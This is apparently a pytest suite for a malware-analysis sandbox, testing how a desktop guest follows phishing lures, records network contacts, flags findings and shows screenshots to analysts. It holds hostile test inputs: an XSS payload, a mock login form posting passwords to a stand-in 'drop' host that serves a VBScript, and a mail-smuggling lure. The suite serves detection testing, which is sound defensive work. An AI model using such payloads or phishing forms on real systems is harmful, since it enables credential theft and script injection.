"""The desktop, on real guests."""

import io
import zipfile

import pytest
from PIL import Image
from playwright.sync_api import expect

from tests.appliance import blocking, files, findings, wait_until
from tests.browser import browse, log_in, look
from tests.builders.mail import mail
from tests.desktop.lures import EXPECTED, LURES, ORDINARY
from tests.network.proxy import Proxy
from tests.serving import Service

pytestmark = [pytest.mark.guest, pytest.mark.full]
_HOSTILE = "<img src=x onerror=alert(1)>"
_SITE = {
    "https://short.example/a": (302, {"Location": "https://portal.example/login"}, b""),
    "https://portal.example/login": (
        200,
        {"Content-Type": "text/html"},
        b"<title>Portal</title><form method=post action=https://drop.example/in><input type=password name=p></form>",
    ),
    "https://drop.example/in": (200, {"Content-Disposition": "attachment; filename=viewer.vbs"}, b"WScript.Quit"),
}


@pytest.fixture(scope="module")
def proxy():
    with Proxy(_SITE) as running:
        yield running


@pytest.fixture(scope="module")
def service(shared_appliance, proxy):
    done = shared_appliance.run("guest", "build", "desktop", seconds=3000)
    assert done.returncode == 0, done.stderr
    shared_appliance.configure(proxy.settings("web") + "[limits]\ntime_scale = 3")
    with Service(shared_appliance, slots=1) as running:
        yield running


@pytest.fixture(scope="module")
def report_on(service):
    """Each lure is run once, whichever tests look at it."""
    reports = {}

    def run(name):
        if name not in reports:
            lure = LURES[name]()
            parts = [("file", (name, lure.content)), *(("stage", ("stage", one)) for one in lure.stages.values())]
            answer = service.api.post("/analyses", files=parts, data={"stage_url": [*lure.stages], "timeout": 280})
            reports[name] = service.report(answer.json()["id"], seconds=600)
        return reports[name]

    return run


def family(service, report):
    """The report, and those of its members and of theirs."""
    yield report
    for child in report["children"]:
        yield from family(service, service.report(child["id"]))


def hosts_asked(service, report):
    requests = (request for one in family(service, report) for request in one["network"]["http"])
    return {request["url"].split("/")[2] for request in requests}


def screenshot(service, report, one):
    return Image.open(io.BytesIO(service.api.get(f"/analyses/{report['id']}/screenshots/{one['sha256']}").content))


@pytest.mark.parametrize("name", LURES)
def test_a_lure_is_followed_to_its_last_stage_and_nothing_else_is_contacted(service, report_on, name):
    hosts, rules = EXPECTED[name]
    report = report_on(name)
    assert hosts_asked(service, report) == {f"{host}.example" for host in hosts.split()}
    assert {one["value"] for one in report["indicators"] if one["type"] == "domain"} == hosts_asked(service, report)
    assert set(rules.split()) - findings(report).keys() == set()
    assert report["verdict"] != "clean"
    assert not {"timeout", "still_running", "stage_failed"} & blocking(report).keys()


@pytest.mark.parametrize("name", ORDINARY)
def test_an_ordinary_page_or_document_is_clean_with_a_picture_and_no_trace_of_its_program(service, name):
    report = service.report(service.submit(ORDINARY[name], name, timeout=280))
    assert (report["verdict"], blocking(report)) == ("clean", {})
    assert report["run"]["profile"] == "desktop"
    assert report["indicators"] == []
    assert report["findings"] == []
    assert report["files"] == []
    assert not any(report["network"].values())
    assert len(report["processes"]) == 1
    assert screenshot(service, report, report["screenshots"][-1]).size == (1280, 800)


@pytest.mark.parametrize(
    ("page", "gap"),
    [
        ("<script>missing()</script>", "uncaught_error"),
        ("<script src=https://cdn.example/a.js></script>", "not_staged"),
        ("<script src=beside.js></script>", "not_opened"),
        ("<script language=VBScript>MsgBox 1</script>", "not_opened"),
        ("<script>document.write('<a href=ht' + 'tps://far' + '.example/>News</a>')</script>", "links_not_followed"),
        ("<script>for (;;);</script>", "timeout"),
    ],
)
def test_a_page_that_was_not_seen_whole_is_not_clean(service, page, gap):
    report = service.report(service.submit(f"<!doctype html>{page}", "a.html", timeout=30 if gap == "timeout" else 280))
    assert gap in blocking(report)
    if gap == "timeout":
        assert list(blocking(report)) == ["timeout"], "The timeout is told once."


def test_a_quiet_script_has_no_finding_and_says_that_this_is_not_windows(service):
    report = service.report(service.submit('WScript.Echo "hello"', "a.vbs", timeout=280))
    assert report["run"]["stdout"].strip() == "hello"
    assert (report["verdict"], report["findings"], report["registry"]) == ("inconclusive", [], [])
    assert "not Windows" in blocking(report)["best_effort"]


def test_dotnet_has_the_paths_of_windows(report_on):
    assert "sha256" in files(report_on("fetch.exe"))["C:\\users\\Public\\marker.txt"]


def test_what_a_member_downloads_stays_with_its_family(service, report_on):
    report = report_on("smuggler.eml")
    _, page, script = family(service, report)
    assert script["sample"]["name"] == "run.sh"
    assert service.state(script["id"])["parent"] == report["id"]
    assert [one["path"] for one in report["children"]] == ["shared.html"]
    assert [one["sha256"] for one in report["screenshots"]] == [one["sha256"] for one in page["screenshots"]]
    kept = service.api.get(f"/analyses/{report['id']}/files/{report['screenshots'][0]['sha256']}").content
    with zipfile.ZipFile(io.BytesIO(kept)) as zipped:
        assert zipped.read(zipped.namelist()[0], b"infected").startswith(b"\x89PNG")
    assert service.api.post(f"/analyses/{script['id']}/rescore").is_success
    assert "page_saves_what_it_built" in findings(service.report(report["id"]))
    assert service.appliance.run("verify", report["id"], page["id"]).returncode == 0


def test_a_live_link_is_followed_through_the_proxy(service, proxy):
    fields = {"url": "hxxps://short[.]example/a", "network": "web", "timeout": 280}
    report = service.report(service.api.post("/analyses", data=fields).json()["id"], seconds=600)
    assert [url for _, url, _ in proxy.requests] == list(_SITE)
    assert [step["subject"] for step in report["visit"]["steps"] if step["action"] == "navigate"] == list(_SITE)
    assert {"password_goes_elsewhere", "page_offers_a_script"} <= findings(report).keys()
    assert [child["path"] for child in report["children"]] == ["viewer.vbs"]
    assert "not_staged" not in blocking(report)


def test_a_mails_link_is_visited_once_for_its_campaign_and_convicts_it(service, proxy):
    text = "The agenda is at https://short.example/a and you can leave at https://short.example/unsubscribe"
    before = len(proxy.requests)
    mails = [service.submit(mail(text, to=f"{name}@corp.example"), "a.eml") for name in "ab"]
    wait_until(lambda: all(service.report(number)["revision"] > 1 for number in mails), 900, 2)
    for number in mails:
        assert service.report(number)["verdict"] in ("suspicious", "malicious")
    assert [url for _, url, _ in proxy.requests[before:]] == list(_SITE)


def test_without_that_a_link_is_opened_and_stays_inconclusive(service):
    report = service.report(service.api.post("/analyses", data={"url": "https://far.example/"}).json()["id"])
    assert report["run"]["launcher"] == "page"
    assert report["verdict"] == "inconclusive"
    assert "not_staged" in blocking(report)


def test_the_pages_show_the_screen_while_it_runs_and_afterwards(service, report_on):
    page_text = f"<!doctype html><body bgcolor=teal><script>alert({_HOSTILE!r})</script><button>Open</button>"
    with browse(service.url) as page:
        log_in(page, "admin", service.admin_password)
        page.goto(f"/analyses/{service.submit(page_text, 'a.html', timeout=280)}")
        expect(page.locator("#progress #screen img").first).to_be_visible(timeout=200_000)
        look(page, "desktop-live")
        expect(page.locator("#visit")).to_contain_text(_HOSTILE, timeout=280_000)
        for name in ("login.html", "macro.odt", "invoice.eml"):
            page.goto(f"/analyses/{report_on(name)['id']}")
            look(page, f"desktop-{name}")
        page.goto(f"/analyses/{report_on('login.html')['id']}")
        expect(page.locator("#screen img").first).to_be_in_viewport()
        assert page.evaluate("[...document.images].every((one) => one.naturalWidth)")
        page.click("nav.tabs >> text=Screen")
        expect(page.locator("main")).to_contain_text("Your mailbox is full")
        look(page, "desktop-screen")
    exported = service.api.get(f"/analyses/{report_on('login.html')['id']}/export/html").text
    assert "data:image/png;base64,iVBOR" in exported


def test_an_analyst_works_the_screen_of_a_session_and_nobody_else_can(service):
    with service.client() as client, client.session(profile="desktop") as session:
        with service.api_for(service.new_token("other")) as other:
            assert other.get(f"/sessions/{session.id}/screen").status_code == 404
            assert other.post(f"/sessions/{session.id}/screen", json={"actions": []}).status_code == 404
        before = session.screenshot()
        with browse(service.url) as page:
            log_in(page, "admin", service.admin_password)
            page.goto(f"/sessions/{session.id}")
            canvas = page.locator("#desktop canvas[data-version]")
            size = canvas.bounding_box()
            canvas.click(position={"x": size["width"] / 2, "y": size["height"] * 0.08})
            page.keyboard.press("Control+a")
            page.keyboard.type("https://Typed.example/?a=B_1")
            page.keyboard.press("Enter")
            wait_until(lambda: "web_request" in [one.rule for one in session.findings().findings], 200, 2)
            look(page, "desktop-session")
        assert session.screenshot() != before
        session.pause()
        assert service.api.get(f"/sessions/{session.id}/screen").status_code == 409
        session.resume()
        assert session.screenshot().startswith(b"\x89PNG")
    assert "https://typed.example/?a=B_1" in [request.url for request in session.report.network.http]
    assert session.report.screenshots
